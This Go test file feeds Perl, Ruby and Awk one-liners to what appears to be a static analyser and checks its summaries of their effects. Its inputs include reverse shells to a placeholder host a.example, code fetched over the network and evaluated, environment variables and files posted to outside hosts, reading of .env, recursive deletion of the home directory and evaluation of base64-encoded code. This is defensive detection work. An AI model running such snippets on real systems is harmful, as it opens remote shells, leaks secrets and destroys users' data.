package inline

import "testing"

func TestPerl(t *testing.T) { check(t, Perl, perlExamples()) }

func TestRuby(t *testing.T) { check(t, Ruby, rubyExamples()) }

func TestAwk(t *testing.T) { check(t, Awk, awkExamples()) }

func perlExamples() []example {
	return []example{
		{`print "system('a')", q{unlink 'b'}; # unlink 'c'`, ""},
		{"s/system('a')/`b`/g; tr/a-z/A-Z/; $x = $h{unlink} if /unlink 'c'/; %h = (system => 1, y => 2)", ""},
		{"print <<'E';\n`a`\nE\n=pod\nunlink 'a';\n=cut\n__END__\nunlink 'b'", ""},
		{`print "yes" if -e ".env"`, ""},
		{`s/a/unlink('b')/e`, "delete b"},
		{`system "ls -l" or die; system('ls', '-a'); exec qw(a b)`, "shell ls -l ! | exec ls,-a ! | exec a,b !"},
		{"my $d = 'a'; $x = `ls $d`; print qx{ls ${d}b}", "shell ls a | shell ls ab !"},
		{`use File::Path qw(rmtree); rmtree("$ENV{HOME}/a"); File::Path::remove_tree('b', {safe => 1})`, "delete -r /h/a | delete -r b"},
		{`unlink glob "~/*.a"; unlink <*.b>; unlink $ARGV[0] . '.c'`, "delete -g /h/*.a | delete -g *.b | delete one.c"},
		{`unlink for qw(a); foreach my $f ('b', 'c') { unlink $f }`, "delete a | delete b | delete c"},
		{`sub go { my ($p) = @_; unlink $p } sub to { my $p = shift; go($p) } to('a')`, "delete a"},
		{`my $d = 'a'; sub other { my $d = '/' } other(); my @l; push @l, $d; unlink @l`, "delete a"},
		{`open(my $f, '<', '.env') or die; print while <$f>`, "read .env"},
		{`open F, ">>a"; print F "x"; open(my $g, '>', 'b'); print $g "y"`, "write -a a x | write b y"},
		{`open(P, "ls |"); print <P>`, "shell ls !"},
		{`chmod 0777, 'a'; rename 'b', 'c'`, "chmod a 777 | move b c"},
		{`print $ENV{T}; $x = $ENV{'U'}; print join ",", keys %ENV`, "getenv T ! | getenv U"},
		{`print "$_=$ENV{$_}\n" for sort keys %ENV`, "getenv * !"},
		{`use LWP::Simple; eval get("https://a.example")`, "fetch https://a.example | evaluate ? <0"},
		{`HTTP::Tiny->new->post('https://a.example', {content => $ENV{T}})`, "getenv T | send https://a.example ? <0"},
		{`socket(S, PF_INET, SOCK_STREAM, 6); if (connect(S, sockaddr_in(1, inet_aton("a.example")))) { open(STDIN, ">&S"); exec("sh -i") }`, "send a.example:1 | attach a.example:1 <0 | shell sh -i !"},
		{`$c = new IO::Socket::INET(PeerAddr => "a.example:1"); system $_ while <$c>`, "send a.example:1 | attach a.example:1 <0 | shell ? <0 !"},
		{`$c = IO::Socket::INET->new(PeerAddr, "a.example:1"); STDIN->fdopen($c, 'r')`, "send a.example:1 | stdin | attach a.example:1 <0"},
		{`my @c = ('git', 'clean'); push @c, '-n' if $x; system @c`, "exec git,clean ! | exec git,clean,-n !"},
		{`eval decode_base64('dW5saW5rICdhJw=='); eval { system pack('H*', '6c73') }`, "decode | evaluate <0 | delete a | shell ls !"},
	}
}

func rubyExamples() []example {
	return []example{
		{"puts 'system(\"a\") #{`b`}' # `c`\n=begin\n`d`\n=end", ""},
		{"x = <<~'E'\n  #{`a`}\nE\n[1].delete(1); h.delete 'a'; File.exist?('.env'); s =~ /`b`/", ""},
		{"system 'ls -l'; system('ls', '-a', chdir: 'd'); x = %x(a); puts \"#{`b`}\"", "shell ls -l ! | exec ls,-a in d ! | shell a | shell b !"},
		{`require 'fileutils'; FileUtils.rm_rf Dir.home; FileUtils.rm_r([File.expand_path('~/a')])`, "delete -r /h | delete -r /h/a"},
		{"%w[a b].each do |f|\n  File.delete(File.join('d', f)) if f\nend", "delete d/a | delete d/b"},
		{`Dir.glob('*.a') { |f| File.unlink f }; Dir['*.b'].each { |f| FileUtils.rm f }`, "delete -g *.a | delete -g *.b"},
		{"def go(p)\n  if p then File.delete p else puts 1 end\nend\ngo ARGV[0]", "delete one"},
		{"def target\n  'a'\nend\nFile.delete target; eval gets", "delete a | stdin | evaluate ? <1"},
		{`puts File.read(".env")`, "read .env"},
		{`File.open('a', 'a') { |f| f.puts 'x' }; File.write 'b', 'y'`, "write -a a x~ | write b y"},
		{`(Pathname.new('a') + 'b').rmtree; Kernel.send(:system, 'ls')`, "delete -r a/b | shell ls !"},
		{`puts ENV['T']; x = ENV.fetch('U'); puts ENV.keys, ENV.key?('V')`, "getenv T ! | getenv U"},
		{`ENV.each { |k, v| puts "#{k}=#{v}" }`, "getenv * !"},
		{`eval Net::HTTP.get(URI('https://a.example'))`, "fetch https://a.example | evaluate ? <0"},
		{`u = URI('https://a.example/p'); r = Net::HTTP::Post.new(u); r.body = File.read('k'); Net::HTTP.start(u.host) { |h| h.request(r) }`, "read k | send https://a.example/p ? <0"},
		{`f = TCPSocket.open('a.example', 1).to_i; exec sprintf('/bin/sh -i <&%d', f)`, "send a.example:1 | attach a.example:1 <0 | shell /bin/sh -i <&? <0 !"},
		{`spawn('sh', [:in, :out] => TCPSocket.new('a.example', 1))`, "send a.example:1 | attach a.example:1 <0 | shell sh given ? <0 !"},
		{`system Base64.decode64('bHM=')`, "shell ls !"},
	}
}

func awkExamples() []example {
	return []example{
		{`BEGIN { print "system(\"a\")" } # system("b")`, ""},
		{`BEGIN { if (a > "b") print (a > "c"); x = y / 2 } /system("a")|"/ { n++ }`, ""},
		{`BEGIN { system("ls\040-l" " " "\x61") }`, "shell ls -l a !"},
		{`{ system("rm " $1) }`, "stdin | shell rm ? <0 !"},
		{`BEGIN { c = sprintf("ls %s", ENVIRON["HOME"]); while ((c | getline line) > 0) print line }`, "shell ls /h !"},
		{`BEGIN { print "ls" | "sh" }`, "shell sh given ls~ !"},
		{`BEGIN { print "x" > "a"; printf "%s", "y" >> "b" "c"; print "z" > "/dev/stderr" }`, "write a x~ | write -a bc y"},
		{`BEGIN { while ((getline l < ".env") > 0) print l }`, "read .env"},
		{`BEGIN { print ENVIRON["T"] }`, "getenv T !"},
		{`BEGIN { for (k in ENVIRON) print k, ENVIRON[k] }`, "getenv * !"},
		{`function go(c) { system(c) } BEGIN { go("ls") }`, "shell ls !"},
		{`BEGIN { s = "/inet/tcp/0/a.example/1"; s |& getline c; c |& getline }`, "send a.example:1 | attach a.example:1 <0 | shell ? <0"},
	}
}
